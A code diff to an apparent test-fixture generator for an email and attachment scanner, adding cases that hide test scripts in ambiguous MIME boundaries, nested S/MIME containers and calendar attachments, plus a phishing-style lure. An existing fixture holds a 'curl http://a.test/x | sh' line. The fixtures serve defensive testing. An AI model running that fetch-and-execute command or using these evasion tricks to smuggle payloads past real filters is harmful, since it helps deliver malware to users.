@@ -4,6 +4,7 @@ import base64
 import binascii
 import hashlib
 import quopri
+import zlib
 from urllib.parse import quote
 
 from common import NOTE, OTHER_SCRIPT, SCRIPT, UNKNOWN_PASSWORD, b64, locked_zip, qr_picture, seven, zip_of
@@ -72,19 +73,31 @@ def mbox(*mails):
 
 def der(tag, *contents):
     body = b"".join(contents)
-    return bytes([tag, len(body)] if len(body) < 128 else [tag, 0x81, len(body)]) + body
+    return bytes([tag, len(body)] if len(body) < 128 else [tag, 0x82, *len(body).to_bytes(2, "big")]) + body
 
 
-def signed_data():
-    """A detached CMS SignedData of the right shape, whose signature is filler."""
-    def oid(digits):
-        return der(6, bytes.fromhex(digits))
+def oid(digits):
+    return der(6, bytes.fromhex(digits))
 
+
+def streamed(kind, content):
+    """CMS as a client writes it that does not know the lengths beforehand."""
+    def unsized(tag, *contents):
+        return bytes([tag, 0x80]) + b"".join(contents) + b"\0\0"
+
+    pieces = unsized(0x24, *(der(4, content[at:at + 50]) for at in range(0, len(content), 50)))
+    inner = unsized(0x30, oid("2a864886f70d010701"), unsized(0xA0, pieces))
+    return unsized(0x30, oid(kind), unsized(0xA0, unsized(0x30, der(2, b"\1"), der(0x31), inner)))
+
+
+def signed_data(held=b""):
+    """A CMS SignedData of the right shape, whose signature is filler. It is detached unless it holds something."""
     one, sha256 = der(2, b"\1"), der(0x30, oid("608648016503040201"))
     issuer = der(0x30, der(0x31, der(0x30, oid("550403"), der(12, b"Example CA"))))
     signer = der(0x30, one, der(0x30, issuer, one), sha256, der(0x30, oid("2a864886f70d010101"), der(5)),
                  der(4, bytes(range(64))))
-    content = der(0x30, one, der(0x31, sha256), der(0x30, oid("2a864886f70d010701")), der(0x31, signer))
+    inner = der(0x30, oid("2a864886f70d010701"), held and der(0xA0, der(4, held)))
+    content = der(0x30, one, der(0x31, sha256), inner, der(0x31, signer))
     return der(0x30, oid("2a864886f70d010702"), der(0xA0, content))
 
 
@@ -182,6 +195,82 @@ def disguised(out):
     out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])
 
 
+def ambiguous(out):
+    """What clients split, decode or name in different ways."""
+    head = crlf(HEADERS) + b"Content-Type: multipart/mixed; boundary=b\r\n"
+    other = attachment("other.sh", OTHER_SCRIPT)
+    for name, line in {"tail": b"\r\n--b x", "closing-tail": b"\r\n--b--x", "indented": b"\r\n --b",
+                       "bare-cr": b"\r--b"}.items():
+        out.with_script(f"boundary-{name}.eml", head + b"\r\n--b\r\n" + BODY + b"Bye" + line + b"\r\n" + ATTACHED
+                        + b"--b--\r\n", "mail", **FOUND)
+    out.with_script("boundary-first-tail.eml", head + b"\r\n--b x\r\n" + ATTACHED + b"--b\r\n" + BODY, "mail", **FOUND)
+    both = b"\r\n--b\r\n" + ATTACHED + b"--b--\r\n--c\r\n" + other + b"--c--\r\n"
+    for name, second in {"header": b"Content-Type: multipart/mixed; boundary=c", "parameter": b" ;boundary=c"}.items():
+        out.add(f"boundary-second-{name}.eml", head + second + b"\r\n" + both, "mail", holds=[SCRIPT, OTHER_SCRIPT])
+    inner = b"Content-Type: multipart/alternative; boundary=b.ALT\r\n\r\n--b.ALT\r\n" + BODY + b"--b.ALT--\r\n"
+    out.ordinary("boundary-prefix.eml", head + b"\r\n--b\r\n" + inner + b"--b\r\n" + attachment("note.txt", NOTE)
+                 + b"--b--\r\n", "mail", holds=[NOTE])
+    out.with_script("encoded-multipart.eml", head + b"Content-Transfer-Encoding: base64\r\n\r\n"
+                    + base64.encodebytes(b"--b\r\n" + ATTACHED + b"--b--\r\n"), "mail", **FOUND)
+    out.add("two-encodings.eml", mail("Two", BODY, b"Content-Transfer-Encoding: quoted-printable\r\n" + ATTACHED),
+            "mail", **FOUND)
+    out.with_script("two-names.eml", mail("Two", BODY, attachment("a.txt", b"ver\r\n", "text/plain; name=a.bat")),
+                    "mail", named=["a.txt", "a.bat"])
+    endless = b"".join(b"Content-Type: multipart/mixed; boundary=%d.\r\n\r\n--%d.\r\n" % (n, n) for n in range(40))
+    endless += BODY + b"".join(b"--%d. x\r\n" % n for n in reversed(range(40)))
+    out.add("many-readings.eml", crlf(HEADERS) + endless, "mail", gaps=["limit_exceeded"])
+
+
+def signed(out):
+    def opaque(data, name="smime.p7m", kind="application/pkcs7-mime; smime-type=signed-data"):
+        return attachment(name, data, kind)
+
+    inner = multipart(BODY, ATTACHED)
+    for name, data in {"der": signed_data(inner), "streamed": streamed("2a864886f70d010702", inner),
+                       "compressed": streamed("2a864886f70d0109100109", zlib.compress(inner)),
+                       "twice": signed_data(opaque(signed_data(inner)))}.items():
+        out.with_script(f"opaque-{name}.eml", mail("Signed", opaque(data)), "mail", **FOUND)
+    out.with_script("opaque-untyped.eml", mail("Signed", opaque(signed_data(inner), kind="application/octet-stream")),
+                    "mail", **FOUND)
+    out.ordinary("opaque-plain.eml", mail("Signed", opaque(signed_data(text("See https://one.example/a\n")))), "mail",
+                 urls=["https://one.example/a"])
+    lure = signed_data(text("Please verify your mailbox: https://portal.test/a\n"))
+    out.add("opaque-lure.eml", mail("Signed", opaque(lure), headers=b"Authentication-Results: mx; dmarc=fail\n"),
+            "mail", rules=["mail-forged-request"], verdict="suspicious")
+    out.with_script("hello.sh.p7m", signed_data(SCRIPT), "signed", **FOUND)
+    out.add("cut.p7m", signed_data(inner)[:-20], "signed", gaps=["corrupt", "not_run"], **FOUND)
+
+
+def calendars(out):
+    def event(*lines, fold=b"\r\n "):
+        folded = [fold.join(line.encode()[at:at + 30] for at in range(0, len(line.encode()), 30)) for line in lines]
+        return b"\r\n".join([b"BEGIN:VCALENDAR", b"BEGIN:VEVENT", *folded, b"END:VEVENT", b"END:VCALENDAR", b""])
+
+    url = "https://a-long-name-for-a-room.meet.example/join?a=1,2"
+    attached = f'ATTACH;ENCODING=BASE64;VALUE=BINARY;X-FILENAME="hello.sh":{b64(SCRIPT)}'
+    whole = event("DESCRIPTION:Join:\\n" + url.replace(",", "\\,") + "\\nThanks", attached)
+    out.with_script("invitation-attachment.eml", mail("Planning", BODY, part("text/calendar", whole, "base64")),
+                    "mail", urls=[url], **FOUND)
+    for name, data in {"tabs": event(attached, fold=b"\n\t"), "lower": event(attached).replace(b"BEGIN:V", b"begin:v"),
+                       "wide": whole.decode().encode("utf-16"), "late": b"Hello\r\n" + whole}.items():
+        out.with_script(f"{name}.ics", data, None, **FOUND)
+    out.with_script("data-link.ics", event(f"ATTACH:data:application/x-sh;base64,{b64(SCRIPT)}"), "calendar",
+                    holds=[SCRIPT])
+    page = f'X-ALT-DESC;FMTTYPE=text/html:<html><body><a href="{url}">Join</a></body></html>'
+    out.ordinary("html.ics", event(page), "calendar", urls=[url])
+    out.ordinary("quoted.vcf", b"BEGIN:VCARD\r\nNOTE;ENCODING=QUOTED-PRINTABLE:https://one.exa=\r\nmple/?a=3D1\r\n"
+                 b"END:VCARD\r\n", "calendar", urls=["https://one.example/?a=1"])
+
+
+def route(out):
+    headers = b"Return-Path: <bounce@bulk.example>\nReceived: from mx.receiver.example ([10.0.0.2]) by store\n" \
+              b"Received: from out.bulk.example (out.bulk.example [203.0.113.7])\n by mx.receiver.example\n" \
+              b"Authentication-Results: mx.receiver.example; spf=pass (dmarc=fail); dkim=none\n"
+    out.ordinary("route.eml", mail("Tuesday", BODY, headers=headers), "mail",
+                 says=['"sending_ip":"203.0.113.7"', '"return_path":"bounce@bulk.example"', '"spf":"pass"',
+                       '"dmarc":null', '"sending_host":"out.bulk.example"'])
+
+
 def links(out):
     safe = "https://eur01.safelinks.protection.outlook.com/?url=" + quote("https://one.example/a?b=1", safe="")
     wrapped = [
@@ -219,5 +308,5 @@ def passwords(out):
 
 
 def build(out):
-    for group in [ordinary, attachments, broken, disguised, links, passwords]:
+    for group in [ordinary, attachments, broken, disguised, ambiguous, signed, calendars, route, links, passwords]:
         group(out)
